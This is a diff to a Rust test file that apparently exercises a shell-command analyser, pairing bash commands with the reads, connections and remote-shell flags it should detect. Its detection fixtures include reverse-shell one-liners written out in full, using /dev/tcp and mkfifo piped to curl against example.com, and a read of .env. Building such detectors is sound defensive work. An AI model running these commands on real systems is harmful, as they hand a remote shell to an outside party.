@@ -43,7 +43,7 @@ fn quoting_braces_and_wildcards() {
         cat {a,d/{x,e/y}} => read a, read d/x, read d/e/y
         cat {a..b} '{a,b}' => read a, read b, read {a,b}
         cat ~/x ~+/a => read ~/x, read a
-        cat [ab] d/? => read a, read b, read d/e, read d/x
+        cat [ab] d/? => read a, read b, read d/x
         set -f; cat [ab] => read [ab]
         cat *nv => read *nv
         shopt -s dotglob; cat *nv => read .env
@@ -71,6 +71,7 @@ fn variables_and_parameters() {
         declare -A v=([k]=a [l]=b); cat ${v[k]} => read a
         v=(a b); unset 'v[0]'; cat "${v[@]}" => read b
         printf -v 'v[1]' %s a; read 'v[2]' <<< b; cat ${v[1]} ${v[2]} => read a, read b
+        while :; do v=(a b); unset 'v[0]'; cat ${v[@]}; break; done => read b
         set -- a b; shift; cat "$@" => read b
         v=a; v=b true; (v=b); echo | v=b; cat $v => read a
         v=a; sh -c 'cat ${v:-b}' => read b
@@ -185,7 +186,7 @@ fn fetched_text_that_runs() {
         v=$(curl example.com); sh -c 'echo "$1"' sh "$v" => connect example.com
         bash -i >& /dev/tcp/example.com/1 0>&1 => connect example.com, SocketShell
         exec 3<> /dev/tcp/example.com/1; sh <&3 >&3 => + SocketShell
-        mkfifo p; cat p | sh 2>&1 | nc example.com 1 > p => + SocketShell
+        mkfifo p; cat p | sh 2>&1 | curl -T - example.com > p => + SocketShell
     "#,
     );
 }
